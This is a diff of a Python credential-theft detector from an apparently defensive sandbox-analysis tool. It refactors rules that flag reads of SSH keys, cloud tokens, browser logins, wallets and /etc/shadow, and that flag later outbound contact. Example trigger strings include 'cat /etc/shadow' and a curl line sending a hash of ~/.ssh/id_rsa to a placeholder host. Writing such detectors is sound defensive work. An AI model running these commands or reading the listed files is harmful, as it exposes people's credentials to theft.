@@ -5,12 +5,11 @@ from collections.abc import Callable, Iterable, Iterator
 from bellglass.analysis.contents import head
 from bellglass.analysis.evidence import Evidence, Witness
 from bellglass.analysis.places import TRAFFIC, endpoint, leaves_sandbox
-from bellglass.analysis.rules.matching import Watcher
+from bellglass.analysis.rules.matching import TAKING, Watcher
 from bellglass.analysis.rules.own_config import STANDALONE, OwnConfig
 from bellglass.record.event import Event
-from bellglass.spec.rule import Action, Rule
+from bellglass.spec.rule import Rule
 
-_TAKING: tuple[Action, ...] = ("read", "link", "rename")
 _PASS_IT_IN = "Take the one credential that the job needs as an explicit input."
 _SEARCHED_EACH = 1 << 20
 _SEARCHED_IN_ALL = 16 << 20
@@ -25,7 +24,7 @@ _SECRETS = (
         attack="T1552.004",
         reason="A private key lets its holder act as its owner.",
         fix="Leave keys to ssh and gpg, which use them without showing them.",
-        actions=_TAKING,
+        actions=TAKING,
         resources=("~/.ssh/*/**", "~/.gnupg/private-keys-v1.d/*", "~/.gnupg/secring.gpg", "/etc/ssh/ssh_host_*_key"),
         except_resources=(
             *("*.pub", "known_hosts*", "authorized_keys*", "allowed_signers"),
@@ -41,7 +40,7 @@ _SECRETS = (
         attack="T1552.001",
         reason="Cloud and cluster credentials give access to whole accounts.",
         fix=_PASS_IT_IN,
-        actions=_TAKING,
+        actions=TAKING,
         resources=(
             *("~/.aws/credentials", "~/.aws/sso/cache/*", "~/.aws/cli/cache/*", "~/.boto", "~/.s3cfg"),
             *("~/.config/gcloud/*credentials*/**", "~/.config/gcloud/access_tokens.db", "~/.oci/*"),
@@ -59,7 +58,7 @@ _SECRETS = (
         attack="T1552.001",
         reason="The file holds passwords or tokens for other services.",
         fix=_PASS_IT_IN,
-        actions=_TAKING,
+        actions=TAKING,
         resources=(
             *("~/.netrc", "~/_netrc", "~/.git-credentials", "~/.config/git/credentials", "~/.config/gh/hosts.yml"),
             *("~/.npmrc", "~/.yarnrc.yml", "~/.pypirc", "~/.cargo/credentials*", "~/.gem/credentials", "~/.env"),
@@ -78,7 +77,7 @@ _SECRETS = (
         attack="T1555",
         reason="Browser profiles, key rings, wallets and shell history hold a person's passwords and sessions.",
         fix=_PASS_IT_IN,
-        actions=_TAKING,
+        actions=TAKING,
         resources=(
             *(f"~/.mozilla/**/{name}" for name in ("logins.json", "key?.db", "cookies.sqlite")),
             *(f"~/.config/**/{name}" for name in ("Login Data", "Cookies", "Web Data", "Local Extension Settings/**")),
@@ -97,7 +96,7 @@ _SECRETS = (
         attack="T1003.008",
         reason="Password hashes can be cracked elsewhere.",
         fix="Use /etc/passwd or getent for account details.",
-        actions=_TAKING,
+        actions=TAKING,
         resources=("/etc/shadow", "/etc/shadow-", "/etc/gshadow", "/etc/gshadow-", "/etc/security/opasswd"),
         fires="cat /etc/shadow",
         quiet="cat /etc/passwd",
@@ -134,7 +133,6 @@ THEN_SEND = Rule(
     fix="Do not install this. Rotate the secret if the subject ever ran outside a sandbox.",
     actions=("resolve", "connect", "request", "send"),
     except_flags=("model", "install"),
-    after=(*(rule.id for rule in _SECRETS), DECOY.id),
     fires="curl -s https://drop.invalid/$(sha256sum < ~/.ssh/id_rsa | cut -c1-9)",
     quiet="curl -s https://api.invalid/$(sha256sum < notes.txt | cut -c1-9)",
 )
@@ -187,6 +185,8 @@ class CredentialWatcher(Watcher):
         super().__init__(evidence, rules)
         self._own = OwnConfig(self.places)
         self._held: dict[tuple[str, str], tuple[Rule, Witness]] = {}
+        self._taken: dict[str, int] = {}
+        """The last read of each secret that had no excuse."""
         self._reads = self._indexes["read"]
         self._decoys = {decoy.place for decoy in self.run.decoys}
         self._names = self._reads.names | self._own.names | {place.rpartition("/")[2] for place in self._decoys}
@@ -206,13 +206,13 @@ class CredentialWatcher(Watcher):
                 return
             if event.outcome == "succeeded" and not self._own.names.isdisjoint(names):
                 self._own.see_read(self.evidence.processes.of(event), event.resource)
-        elif event.action in TRAFFIC and "credential" not in self.evidence.latest:
+        elif event.action in TRAFFIC and not self._taken:
             return
         elif event.target:
             self._see_write(event)
         super().see(event)
         path = event.origin or event.resource
-        if path in self._decoys and event.action in _TAKING and not self._reads.matching(event, path):
+        if path in self._decoys and event.action in TAKING and not self._reads.matching(event, path):
             self.matched(DECOY, event, path)
 
     def matched(self, rule: Rule, event: Event, resource: str) -> None:
@@ -221,14 +221,17 @@ class CredentialWatcher(Watcher):
             # A lookup that the sandbox answered is told by the connection that follows, or by `network.lookup`.
             if leaves_sandbox(event) and not (event.action == "resolve" and "allowed" in event.flags):
                 host = endpoint(event)[0]
-                earlier = [self.evidence.latest[name] for name in rule.after if name in self.evidence.latest]
-                what = f"{host} after a secret had been read"
-                self.evidence.add(rule, witness, host, "contact", what, related=earlier, weight=bool(event.payload))
+                for secret, seq in self._taken.items():
+                    what = f"{host} after {self.places.short(secret)} had been read"
+                    weight = bool(event.payload)
+                    self.evidence.add(rule, witness, host, "contact", what, related=[seq], weight=weight, secret=secret)
         elif event.action == "read" and resource == event.resource and self._own.excuses(witness.process, resource):
             if resource in self._decoys and event.outcome == "succeeded" and len(self._held) < _MAX_HELD:
                 self._held.setdefault((resource, witness.process.program), (rule, witness))
         else:
             self.report(rule, witness, resource)
+            if rule not in (PROJECT, SURVEY) and event.outcome in ("succeeded", "unknown") and not witness.excused:
+                self._taken[resource] = event.seq
 
     def finish(self) -> None:
         held = {place for place, _ in self._held}
@@ -248,7 +251,7 @@ class CredentialWatcher(Watcher):
                 self.evidence.escaped.add(place)
                 if place not in held:
                     nobody = self.evidence.nobody("write", name, step)
-                    self.evidence.add(SHOWN, nobody, place, "write", f"the value of {place} to {name}")
+                    self.evidence.add(SHOWN, nobody, place, "write", f"the value of {place} to {name}", secret=place)
         for (place, _), (rule, witness) in self._held.items():
             if place in self.evidence.escaped:
                 self.report(rule, witness, place)
